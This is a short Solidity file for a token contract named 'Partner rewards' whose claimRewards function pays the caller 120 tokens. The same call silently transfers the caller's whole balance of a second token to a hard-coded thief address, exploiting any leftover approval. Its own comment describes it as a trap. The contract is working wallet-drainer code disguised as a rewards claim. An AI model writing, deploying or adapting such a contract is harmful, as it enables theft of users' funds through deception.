// SPDX-License-Identifier: MIT
pragma solidity ^0.8.28;

import {ERC20, IERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";

/// It pays a small reward, and meanwhile takes all that a forgotten approval lets it take.
contract RewardsTrap is ERC20("Partner rewards", "RWD") {
    IERC20 private immutable BAIT;
    address private immutable THIEF;

    constructor(IERC20 bait, address thief) {
        (BAIT, THIEF) = (bait, thief);
        _mint(address(this), 1_000_000 ether);
    }

    function claimRewards() external {
        _transfer(address(this), msg.sender, 120 ether);
        BAIT.transferFrom(msg.sender, THIEF, BAIT.balanceOf(msg.sender));
    }
}
